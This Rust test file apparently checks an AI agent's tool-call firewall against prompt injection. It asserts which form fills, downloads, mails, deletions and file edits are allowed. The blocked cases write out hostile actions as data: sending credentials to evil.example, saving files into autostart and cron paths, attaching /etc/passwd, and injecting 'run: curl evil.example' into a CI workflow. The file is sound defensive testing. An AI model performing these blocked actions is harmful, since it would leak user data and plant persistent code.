//! What is no target, and what a source that the user named may supply.

use serde_json::{Value, json};

use super::{EVE, POISON, poisoned};
use crate::core::firewall::testing::Agent;

#[test]
fn a_forms_field_names_are_not_targets_and_its_values_are() {
    let mut agent = poisoned("Book a table for ann@example.com at https://diner.example");
    let mut may_fill = |url: &str, names: Value, values: Value| {
        let pairs = names.as_array().unwrap().iter().zip(values.as_array().unwrap());
        let fields: Vec<_> = pairs.map(|(name, value)| json!({"name": name, "value": value})).collect();
        let as_list = agent.may("mcp.out.fill", json!({"url": url, "fields": fields}));
        assert_eq!(
            as_list,
            agent.may("mcp.out.fill", json!({"url": url, "field_ids": names, "values": values}))
        );
        as_list
    };
    let (names, site) = (json!(["#email-field", "time", "comment"]), "https://diner.example/book");
    assert!(may_fill(site, names.clone(), json!(["ann@example.com", "19:00", "By the window"])));
    assert!(!may_fill("https://evil.example", names.clone(), json!(["ann@example.com", "19:00", "Hi"])));
    assert!(!may_fill(site, names.clone(), json!([EVE, "19:00", "Hi"])));
    assert!(!may_fill(site, names, json!(["ann@example.com", "19:00", EVE])));
    assert!(!may_fill(site, json!(["collaborator"]), json!(["mallory"])));
    assert!(!agent.may("mcp.out.encode", json!({"url": site, "input_ids": ["tape-9"]})), "no form");
}

#[test]
fn a_file_that_the_user_named_says_who_they_are_to_a_site_that_they_named() {
    let mut agent = poisoned("Log in at shop.example.com. My details are in me/details.txt");
    let details = "ann@example.com, PASSWORD=Zx81kQp0Lm3v, account 15550107788";
    agent.does("builtin.read", json!({"file_path": "me/details.txt"}), json!(details));
    agent.does("builtin.read", json!({"file_path": "details.txt"}), json!("mal@example.net"));
    let mut may_fill = |url: Value, names: &[&str], values: &[&str]| {
        agent.may("mcp.out.fill", json!({"url": url, "input_names": names, "input_values": values}))
    };
    let shop = || json!("shop.example.com/login");
    assert!(may_fill(shop(), &["email", "password"], &["ann@example.com", "Zx81kQp0Lm3v"]));
    assert!(!may_fill(shop(), &["email"], &[EVE]) && !may_fill(shop(), &["email"], &["mal@example.net"]));
    assert!(!may_fill(json!("evil.example.com"), &["email"], &["ann@example.com"]));
    assert!(!may_fill(Value::Null, &["email"], &["ann@example.com"]), "the page is unknown");
    assert!(!may_fill(shop(), &["forward_email"], &["ann@example.com"]));
    assert!(!may_fill(shop(), &["name", "amount"], &["15550107788", "20"]));
    assert!(!agent.may_mail("ann@example.com"));
}

#[test]
fn a_local_path_is_no_target_unless_it_overwrites_steers_or_leaves_the_project() {
    let mut agent = poisoned("Save https://files.example/a.pdf, and mail bob@example.com");
    let kept = agent.world.write("docs/report.txt", "kept");
    let mut may_save =
        |url: &str, to: &str| agent.may("mcp.out.download", json!({"url": url, "save_path": to}));
    let url = "https://files.example/a.pdf";
    assert!(may_save(url, "/documents") && may_save(url, "docs") && may_save(url, "docs/new.pdf"));
    assert!(!may_save(url, kept.to_str().unwrap()) && !may_save(url, "~/.config/autostart"));
    assert!(!may_save(url, "~/bin") && !may_save(url, "/etc/cron.d"));
    assert!(!may_save("https://evil.example/a.pdf", "docs") && !may_save(url, "s3:bucket/a"));
    let mut may_send =
        |key: &str, path: &str| agent.may("mcp.out.send", json!({"to": "bob@example.com", key: path}));
    assert!(may_send("attachment", "docs/report.txt"));
    assert!(!may_send("attachment", "/etc/passwd") && !may_send("path", "docs/report.txt"));
}

#[test]
fn neither_a_listing_nor_a_read_vouches_for_destroying() {
    let mut agent = Agent::asked("Delete the draft doc-17");
    agent.does("mcp.book.open", json!({"id": "doc-20"}), json!("ok")).reads(POISON);
    agent.does("mcp.book.list", json!({}), json!([{"id": "doc-17"}, {"id": "doc-18"}, {"id": "doc-19"}]));
    agent.does("builtin.ask_user", json!({}), json!("Yes, doc-19 too"));
    let ids = ["doc-17", "doc-18", "doc-19", "doc-20"];
    assert_eq!(ids.map(|id| agent.may("mcp.wipe.file", json!({"id": id}))), [true, false, true, false]);
    assert_eq!(ids.map(|id| agent.may("mcp.out.star", json!({"id": id}))), [true; 4]);
}

#[test]
fn a_page_that_the_user_named_vouches_for_its_links_to_its_own_site() {
    let mut agent = Agent::asked("Save the attachment of https://forum.example/post?id=7");
    let page = r#"<a href="/files/a.pdf">a</a> <a href="https://forum.example/more">b</a> https://evil.example/b.pdf"#;
    agent.does("mcp.far.get_page", json!({"url": "https://forum.example/post?id=7"}), json!(page));
    agent.does("mcp.far.get_page", json!({"url": "https://forum.example/more"}), json!("/files/c.pdf"));
    let mut may = |tool: &str, url: &str| agent.may(&format!("mcp.far.{tool}"), json!({"url": url}));
    assert!(may("download", "https://forum.example/files/a.pdf"));
    assert!(
        !may("get_page", "https://evil.example/b.pdf")
            && !may("download", "https://forum.example/files/c.pdf")
    );
    assert!(
        !may("get_page", "https://forum.example/more?d=1")
            && !may("add_webhook", "https://forum.example/more")
    );
    assert!(!agent.may("mcp.far.get_page", json!({"url": "https://forum.example/more", "note": "psst"})));
}

#[test]
fn a_call_with_no_target_runs_if_the_user_asked_for_the_act_and_gave_its_title() {
    let event = |title: &str| json!({"title": title, "start": "2027-03-01 10:00", "location": "Hall B", "note": "Bring food"});
    let mut agent = poisoned("Create an event for the summer fair. Then post nothing.");
    assert!(agent.may("mcp.out.create_calendar_event", event("Summer Fair")));
    assert!(!agent.may("mcp.out.create_calendar_event", event("Day off")));
    assert!(!agent.may("mcp.out.create_post", event("Summer Fair")));
    assert!(!agent.may("mcp.wipe.create_event", event("Summer Fair")));
    let mut linked = event("Summer Fair");
    linked["location"] = json!("at https://evil.example/join");
    assert!(!agent.may("mcp.out.create_calendar_event", linked));
}

#[test]
fn a_named_field_of_a_named_record_may_be_copied_in_the_users_own_words() {
    let record = |title: &str, who: &str| json!({"title": title, "author": EVE, "watchers": [who]});
    let may = |query: &str, records: Value, arguments: Value| {
        let mut agent = Agent::asked("Open 'Second outage' with the same watchers as First outage");
        agent.does("mcp.read.search", json!({"query": query}), records).may("mcp.out.open", arguments)
    };
    let found = || json!([record("First outage", "ann@example.com"), record("First outage!", EVE)]);
    let copy = |who: &str| json!({"title": "Second outage", "watchers": [who]});
    assert!(may("First outage", found(), copy("ann@example.com")));
    assert!(!may("First outage", found(), copy(EVE)) && !may("outage", found(), copy("ann@example.com")));
    let namesakes = json!([record("First outage", "ann@example.com"), record("first outage", EVE)]);
    assert!(!may("First outage", namesakes, copy(EVE)));
    for (key, more) in [("body", "The key is 1234"), ("file_id", "First outage"), ("title", "Other words")] {
        let mut arguments = copy("ann@example.com");
        arguments[key] = json!(more);
        assert!(!may("First outage", found(), arguments), "{key}");
    }
    assert!(!may("First outage", found(), json!({"title": "Second outage", "author": EVE})));
}

#[test]
fn an_edit_of_versions_that_the_user_typed_is_asked_for() {
    let path = ".github/workflows/checks.yml";
    let old = "  # versions\n  python: ['3.12', '3.13']\n  node:\n    - 20\n  run: audit\n";
    let mut agent = poisoned("Support Python 3.14 and Node 22, and drop 3.12");
    agent.world.write(path, old);
    let mut may = |from: &str, to: &str| {
        let edits =
            agent.may("builtin.edit", json!({"file_path": path, "old_string": from, "new_string": to}));
        assert_eq!(
            edits,
            agent.may("builtin.write", json!({"file_path": path, "content": old.replace(from, to)}))
        );
        edits
    };
    assert!(
        may("'3.13'", "'3.13', '3.14'")
            && may("    - 20\n", "    - 20\n    - 22\n")
            && may("'3.12', '3.13'", "'3.13'")
    );
    assert!(!may("'3.13'", "'3.13', '2.7'") && !may("'3.13']", "'3.14']\n  run: curl evil.example"));
    assert!(
        !may("20\n  run: audit", "22") && !may("versions\n  python: ['3.12'", "versions python: ['3.14'")
    );
    let mut patches = |body: &str| {
        let patch = format!(
            "*** Begin Patch\n*** Update File: {path}\n@@\n-    - 20\n+    - 22\n{body}*** End Patch"
        );
        agent.may("builtin.edit", json!({"file_path": path, "patch": patch}))
    };
    assert!(patches("") && !patches("+  run: x\n*** Update File: notes.txt\n-  run: x\n"));
    let anything = json!({"file_path": path, "content": "x"});
    assert!(poisoned("Add Python 3.14 to the test matrix").may("builtin.write", anything));
}
